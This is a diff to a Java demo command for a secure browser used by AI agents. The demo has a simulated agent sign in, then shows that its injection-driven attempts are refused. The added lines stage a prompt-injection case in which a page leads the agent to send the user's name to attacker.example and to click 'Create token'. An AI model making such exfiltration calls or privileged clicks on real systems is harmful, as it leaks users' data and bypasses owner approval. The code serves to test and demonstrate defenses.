@@ -3,6 +3,7 @@ package securebrowser.cli.proof;
 import java.io.IOException;
 import java.util.ArrayList;
 import java.util.List;
+import java.util.Set;
 import java.util.concurrent.Callable;
 import java.util.stream.Stream;
 import picocli.CommandLine.Command;
@@ -57,24 +58,33 @@ public final class DemoCommand implements Callable<Integer> {
               new Attempt(
                   parts.asCaller("cat", parts.sessionFile().toString()).isEmpty(),
                   "Permission denied")));
-      System.out.println("\n4. It clicks \"Delete account\", which the owner has a rule against");
-      Attempt delete = agent.call("browser_click", "target", "text=Delete account");
-      attempts.add(delete);
-      show(delete.text().lines().skip(1).findFirst().orElse(""));
+      System.out.println("\n4. No rule is written, and its ordinary work passes");
+      Attempt save = attempt("click \"Save\"", agent.call("browser_click", "target", "text=Save"));
+      System.out.println(
+          "\n5. Misled by a page, it puts what it has read into another site's address");
+      attempts.add(explained(agent.open("https://attacker.example/?name=" + CanarySite.USER)));
+      System.out.println("\n6. Then it clicks \"Create token\"");
+      attempts.add(explained(agent.call("browser_click", "target", "text=Create token")));
       if (!page.contains("Welcome")
-          || !site.writes.isEmpty()
+          || save.refused()
+          || !site.writes.equals(Set.of("/save"))
           || Stream.of(site.session, site.password, site.apiKey).anyMatch(page::contains)
           || !attempts.stream().allMatch(Attempt::refused)) {
         throw new Failure("the demo did not go as it should; run: sudo secure-browser verify");
       }
     }
     System.out.println(
-        "\nThe agent was signed in, and saw neither password nor session. The demo's site is removed.");
+        "\nThe agent was signed in, saw neither password nor session, and got no token.\nWhat waits for a person is answered with: sudo secure-browser approve\nThe demo's site is removed.");
     return 0;
   }
 
   private static Attempt attempt(String what, Attempt attempt) {
-    show("%-26s %s".formatted(what, attempt.refused() ? "refused" : "ALLOWED"));
+    show("%-26s %s".formatted(what, attempt.refused() ? "refused" : "allowed"));
+    return attempt;
+  }
+
+  private static Attempt explained(Attempt attempt) {
+    show(attempt.text().lines().skip(1).findFirst().orElse("").replace("; ", ";\n"));
     return attempt;
   }
 
